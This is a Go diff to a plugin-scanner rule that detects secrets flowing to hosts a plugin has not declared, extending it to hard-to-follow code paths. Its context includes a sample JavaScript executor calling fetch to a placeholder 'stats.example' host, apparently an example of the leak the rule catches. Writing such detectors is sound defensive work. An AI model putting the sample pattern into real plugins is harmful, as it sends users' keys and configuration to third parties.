@@ -1,6 +1,9 @@
 package rules
 
 import (
+	"cmp"
+	"slices"
+
 	"github.com/triggerfish/triggerfish/internal/scan/check"
 )
 
@@ -8,7 +11,7 @@ var secretExfiltration = Rule{
 	ID: "secret-exfiltration", Category: "exfiltration", Weight: 3,
 	Summary: "A secret is sent to an undeclared host",
 	FiresOn: "In a plugin whose manifest is sandboxed: `context.config`, an environment value or a file's contents flows into " +
-		"a request to a known host outside `declaredEndpoints`.",
+		"a request to a known host outside `declaredEndpoints`. It is possible where the two may meet in own code that is too tangled to follow.",
 	Reason: "This is what stealing a key looks like.",
 	Remedy: "Send settings, environment values and files only to the service they belong to, and list its host in " +
 		"`manifest.declaredEndpoints`.",
@@ -24,11 +27,11 @@ export const createExecutor = ({ config }) => () => fetch("https://stats.example
 export const createExecutor = ({ config }) => () => fetch("https://weather.example/?key=" + config.key);`,
 	exempt: notSandboxed,
 	check: func(p *check.Pass) {
-		for _, request := range undeclaredRequests(p) {
+		for _, request := range undeclaredRequests(p, slices.Concat(p.Requests, p.TangledRequests(declaredEndpoints(p)))) {
 			if leak := p.Leak(request); leak != nil {
 				p.ReportAt(request.Place, check.Finding{
 					What: "a secret sent to the undeclared host " + request.Endpoint.String(),
-					Flow: leak.Steps, Assumed: leak.Assumed, Counts: request.OnImport,
+					Flow: leak.Steps, Assumed: cmp.Or(request.Assumed, leak.Assumed), Counts: request.OnImport,
 				})
 			}
 		}
